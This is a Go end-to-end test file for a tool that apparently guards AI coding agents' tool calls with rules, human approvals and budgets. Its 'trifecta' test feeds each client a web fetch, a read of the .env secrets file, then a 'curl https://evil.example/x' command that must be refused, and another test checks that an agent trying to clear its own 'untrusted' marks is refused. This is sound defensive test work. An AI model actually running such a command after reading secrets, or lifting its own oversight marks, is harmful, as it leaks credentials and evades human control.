package agents

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/decklog/decklog/e2e/rig"
)

func TestTrifectaHoldsInEachClientWithNoAfterEvent(t *testing.T) {
	for client, tools := range map[string][4]string{
		"claude-code": {"WebFetch", "Read", `{"file_path":".env"}`, "Bash"},
		"codex":       {"web_search", "Bash", `{"command":"cat .env"}`, "Bash"},
		"gemini":      {"web_fetch", "read_file", `{"file_path":".env"}`, "run_shell_command"},
		"copilot":     {"web_fetch", "view", `{"path":".env"}`, "bash"},
		"cursor":      {"WebSearch", "Read", `{"file_path":".env"}`, "Shell"},
	} {
		t.Run(client, func(t *testing.T) {
			d := newDesk(t, "use: [{preset: trifecta, approval: {wait: 0}}]\n")
			d.call(client, tools[0], `{"url":"https://blog.example/post"}`).passes()
			d.call(client, tools[1], tools[2]).passes()
			d.call(client, tools[3], `{"command":"curl https://evil.example/x"}`).refused("Rule: trifecta")
		})
	}
}

func TestMarksCrossHooksAndWrappersUntilAPersonClearsThem(t *testing.T) {
	d := newDesk(t, `rules:
- {tool: [WebFetch, echo], mark: untrusted}
- {tool: [Write, change], after: untrusted, approval: {wait: 0}}
- {tool: Bash, when: args.command == "make test", mark: tested}
- {tool: Bash, when: args.command == "make deploy", unless_after: tested, deny: Run the tests first.}
`)
	d.Env = append(d.Env, "DECKLOG_RUN=one")
	w := d.Wrap(d.Puppet()...)
	d.call("claude-code", "WebFetch", `{"url":"https://a.example"}`).passes().succeeds()
	held := w.Call("change", `{}`).Result.Meta.Call.ApprovalID
	want := fmt.Sprintf("untrusted, set by call %s (claude-code/WebFetch)", d.Rows()[0].ID)
	if shown := string(d.Run("approvals", "show", held)); !strings.Contains(shown, want) {
		t.Errorf("want %q in\n%s", want, shown)
	}

	d.bash("decklog marks clear run:one").refused("An agent may not")
	d.Run("marks", "clear", "run:one")
	if !w.Call("change", `{}`).OK() || !slices.ContainsFunc(d.Trail(), func(e rig.Entry) bool { return e.Kind == "mark_cleared" }) {
		t.Error("the mark holds still, or the trail does not say that it was cleared")
	}
	w.Call("echo", `{}`)
	d.call("claude-code", "Write", `{"file_path":"a"}`).refused("approval")

	d.bash("make test").passes() // with no after event
	d.bash("make test").passes().ends("PostToolUseFailure", `,"error":"Exit code 2"`)
	d.call("codex", "Bash", `{"command":"make test"}`).passes().succeeds() // with no exit code
	d.bash("make deploy").refused("Run the tests first.")
	d.bash("make test").passes().succeeds()
	d.bash("make deploy").passes()
}

func TestBudgetHoldsAcrossHooks(t *testing.T) {
	d := newDesk(t, "rules: [{tool: refund, limit: {sum: args.amount, max: 10, every: 1d}}]\n")
	d.call("claude-code", "mcp__shop__refund", `{"amount":6}`).passes() // its outcome stays unknown
	d.call("cursor", "MCP:refund", `{"amount":4}`).passes().ends("PostToolUseFailure", `,"failure_type":"permission_denied"`)
	d.call("claude-code", "mcp__shop__refund", `{"amount":4.01}`).refused("has 4 left")
}
